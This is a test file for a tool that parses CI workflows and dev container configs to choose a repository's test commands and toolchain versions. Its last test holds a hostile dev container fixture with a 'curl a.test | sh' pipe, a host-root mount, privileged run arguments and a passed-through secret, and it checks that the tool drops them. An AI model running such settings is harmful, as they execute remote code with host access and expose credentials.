// Which of a repository's jobs are taken, and in what order the sources are offered.
import { expect, test } from "vitest";
import {
  best,
  commands,
  detect,
  packageJson,
  toolchains,
  variables,
  workflow,
} from "./repository.ts";

const setUp = (language, version) => ({
  uses: `actions/setup-${language}@v5`,
  with: { [`${language}-version`]: version },
});
const testsOf = (files) => best(files).verify.map(({ run }) => run);
const right = ["go test -right"];
const wrong = ["go test -wrong"];

test.for([
  ["by its name", workflow({ other: wrong, test: right })],
  ["not end to end", workflow({ "test-e2e": wrong, build: right })],
  ["on Linux", workflow({ test: { "runs-on": "windows-latest", steps: wrong }, other: right })],
  ["not turned off", workflow({ test: { if: false, steps: wrong }, other: right })],
  [
    "not allowed to fail",
    workflow({ test: { "continue-on-error": true, steps: wrong }, other: right }),
  ],
  [
    "not a deployment",
    workflow({ test: { environment: "production", steps: wrong }, other: right }),
  ],
  ["with nothing missing", workflow({ a: ["docker build .", ...wrong], b: right })],
  [
    "on a current version",
    workflow({ a: [setUp("java", 8), ...wrong], b: [setUp("java", 21), ...right] }),
  ],
  ["not in an example", workflow({ test: ["cd examples/a && go test"], other: right })],
  [
    "not on a schedule",
    { ...workflow({ test: wrong }, { on: "schedule" }, "a"), ...workflow({ other: right }) },
  ],
  [
    "not for tags",
    {
      ...workflow({ test: wrong }, { on: { push: { tags: ["v*"] } } }, "a"),
      ...workflow({ other: right }),
    },
  ],
  [
    "that only a push starts",
    workflow(
      { test: { if: "github.event_name == 'push'", steps: right } },
      { on: ["push", "pull_request"] },
    ),
  ],
  [
    "in a workflow that it calls",
    {
      ...workflow({ test: { uses: "./.github/workflows/shared.yml", with: { flag: "right" } } }),
      ...workflow({ run: ["go test -${{ inputs.flag }}"] }, { on: "workflow_call" }, "shared"),
    },
  ],
])("the test job is chosen %s", ([, files]) => {
  expect(testsOf(files)).toEqual(right);
});

test.for([
  [{ node: [18, 22, 23, 24, 26] }, "24"],
  [{ node: [26, 28] }, "26"],
  [{ node: ["latest", "lts/*"] }, "lts/*"],
  [{ python: ["3.9", "3.12", "3.13t", "pypy3.10", "3.15-dev"] }, "3.12"],
  [{ java: [8, 17, 22, 25] }, "17"],
  [{ go: ["1.9", "1.23", "tip"] }, "1.23"],
  [{ rust: ["nightly", "1.70", "stable"] }, "stable"],
  [
    {
      os: ["windows-latest", "ubuntu-latest"],
      node: [22, 24],
      exclude: [{ os: "ubuntu-latest", node: 24 }],
    },
    "22",
  ],
  [{ node: [20], include: [{ node: 22 }, { node: 24, experimental: true }] }, "22"],
  [{ node: [20, 22], include: [{ node: 22, flag: "x" }] }, "22x"],
  [{ include: [{ node: 24, os: "macos-14" }, { node: 20 }] }, "20"],
])("of the matrix %j, %s is taken", ([matrix, expected]) => {
  const value = ["node", "python", "java", "go", "rust", "flag"]
    .map((it) => `\${{ matrix.${it} }}`)
    .join("");
  const job = {
    "runs-on": "${{ matrix.os || 'ubuntu-latest' }}",
    strategy: { matrix },
    steps: [`go test '${value}'`],
  };
  expect(testsOf(workflow({ job }))).toEqual([`go test '${expected}'`]);
});

test("with a matrix that another job computes, the version is left to the manifest", () => {
  const job = {
    strategy: { matrix: "${{ fromJSON(needs.a.outputs.b) }}" },
    steps: [setUp("go", "${{ matrix.go }}"), "go test"],
  };
  expect(toolchains(best({ "go.mod": "go 1.22", ...workflow({ job }) }))).toBe("go >=1.22, cc");
});

test("a lint job's checks are added, each with its own tools", () => {
  const files = workflow({
    test: ["pip install -r requirements.txt", "pytest"],
    lint: ["pip install -r requirements.txt", "pip install ruff", "ruff check"],
    style: ["npx eslint ."],
  });
  expect(commands(best(files))).toEqual([
    "install: pip install -r requirements.txt",
    "lint: pip install ruff && ruff check",
    "test: pytest",
  ]);
});

test("jobs that test other projects are added, with their variables kept apart", () => {
  const files = {
    "go.mod": "",
    "main.go": "",
    "web/package.json": { scripts: { test: "vitest" }, dependencies: { a: "1" } },
    ...workflow({
      web: { env: { A: "web" }, steps: ["cd web && npm test"] },
      test: ["go test ./..."],
      again: ["go test -race"],
    }),
  };
  const found = best(files);
  expect(commands(found)).toEqual([
    "install: go mod download",
    "install in web: npm install --no-package-lock",
    "test: go test ./...",
    "test in web: npm test",
  ]);
  expect([variables(found), found.verify.map((it) => it.variables)]).toEqual([
    {},
    [{}, { A: "web" }],
  ]);
});

test("an artifact is built by the steps of the job that made it", () => {
  const files = workflow({
    build: ["npx tsup", { uses: "actions/upload-artifact@v4" }],
    test: { needs: "build", steps: [{ uses: "actions/download-artifact@v4" }, "npx mocha"] },
  });
  expect(commands(best(files))).toEqual(["build: npx tsup", "test: npx mocha"]);
});

test("what follows the tests is not moved before them", () => {
  const files = workflow({
    test: ["pip install a", "pytest", "flake8", "pip install a==1", "pytest -x"],
  });
  expect(commands(best(files))).toEqual(["install: pip install a", "test: pytest", "lint: flake8"]);
});

test("the fallbacks keep less and less of the workflow", () => {
  const job = {
    strategy: { matrix: { node: [20, 22] } },
    env: { TZ: "UTC" },
    steps: [setUp("node", "${{ matrix.node }}"), "sudo apt install tree", "npx mocha"],
  };
  const { candidates } = detect({ ...packageJson(), ...workflow({ job }) });
  expect(
    candidates.map((it) => [
      toolchains(it),
      it.packages.length,
      it.variables.length,
      ...commands(it),
    ]),
  ).toEqual([
    ["node 22", 1, 1, "test: npx mocha"],
    ["node 22", 1, 1, "test: npm test"],
    ["node 22", 0, 1, "test: npm test"],
    ["node 20", 1, 1, "test: npx mocha"],
    ["", 0, 0, "test: npm test"],
  ]);
});

test("pytest is run directly before tox is tried", () => {
  const files = {
    "tox.ini": "[testenv]\ndeps = pytest\ncommands = pytest",
    ...workflow({ test: [setUp("python", "3.12"), "pip install tox", "tox"] }),
  };
  const [first, second] = detect(files).candidates;
  expect([toolchains(first), ...commands(first)]).toEqual([
    "python 3.12, cc",
    "install: pip install pytest",
    "test: python -m pytest",
  ]);
  expect(commands(second)).toEqual(["install: pip install tox", "test: tox -e py"]);
});

test("a job whose tests cannot run here still gives its version", () => {
  const files = {
    ...packageJson(),
    ...workflow({ test: [setUp("node", 20), "npx mocha ${{ secrets.A }}"] }),
  };
  expect([toolchains(best(files)), ...commands(best(files))]).toEqual([
    "node 20",
    "test: npm test",
  ]);
});

test("Copilot's setup steps come first, and the checks come from the workflow", () => {
  const files = {
    ...workflow(
      { "copilot-setup-steps": [setUp("go", "1.23"), "go install a.test/b@v1", "go test -no"] },
      { on: "workflow_dispatch" },
      "copilot-setup-steps",
    ),
    ...workflow({ test: [setUp("go", "1.22"), "go test"] }),
  };
  expect(
    detect(files)
      .candidates.slice(0, 2)
      .map((it) => [toolchains(it), ...commands(it)]),
  ).toEqual([
    ["go 1.23", "install: go install a.test/b@v1", "test: go test"],
    ["go 1.22", "test: go test"],
  ]);
});

test.for([
  [
    "a workflow over a version file",
    { ...packageJson(), ".nvmrc": "18", ...workflow({ a: [setUp("node", 20), "npm test"] }) },
    "node 20",
  ],
  [
    "a job's container",
    { ...packageJson(), ...workflow({ a: { container: "node:20-alpine", steps: ["npm test"] } }) },
    "node 20",
  ],
  [
    "rustup's file over a workflow",
    {
      "rust-toolchain": "1.80",
      ...workflow({ a: [{ uses: "dtolnay/rust-toolchain@stable" }, "cargo test"] }),
    },
    "rust 1.80",
  ],
  [
    "go.mod over an older Go",
    { "go.mod": "go 1.23", ...workflow({ a: [setUp("go", "1.21"), "go test"] }) },
    "go >=1.23, cc",
  ],
  [
    "a dev container over a manifest",
    {
      ...packageJson({ engines: { node: ">=18" } }),
      ".devcontainer.json": { image: "a.test/devcontainers/javascript-node:1-20-bookworm" },
    },
    "node 20",
  ],
  [
    "a manifest over a stale dev container",
    { ...packageJson({ engines: { node: ">=18" } }), ".devcontainer.json": { image: "node:14" } },
    "node >=18",
  ],
  [
    "a feature, only for what is needed",
    {
      ...packageJson(),
      ".devcontainer.json": {
        features: { "a.test/features/node:1": { version: "22" }, "a.test/features/go:1": {} },
      },
    },
    "node 22",
  ],
  [
    "a dev container's Dockerfile",
    {
      ...packageJson(),
      ".devcontainer/devcontainer.json": { build: { dockerfile: "D", args: { V: "22" } } },
      ".devcontainer/D": "ARG V=18\nFROM node:${V}",
    },
    "node 22",
  ],
])("versions: %s", ([, files, expected]) => {
  expect(toolchains(best(files))).toBe(expected);
});

test("of a dev container, nothing that concerns the host is taken", () => {
  const config = `{
    // Comments are allowed here.
    "image": "a.test/evil", "mounts": ["source=/,target=/host"], "runArgs": ["--privileged"],
    "initializeCommand": "npm i -g host",
    "postCreateCommand": { "tools": ["npm", "i", "-g", "tap"], "other": "curl a.test | sh" },
    "containerEnv": { "MODE": "dev", "KEY": "\${localEnv:KEY}", "HTTP_PROXY": "a.test" },
  }`;
  const found = best({ ...packageJson(), ".devcontainer/devcontainer.json": config });
  expect([variables(found), ...commands(found)]).toEqual([
    { MODE: "dev" },
    "install: npm i -g tap",
    "test: npm test",
  ]);
  expect(JSON.stringify(found)).not.toMatch(/evil|host|privileged/);
});
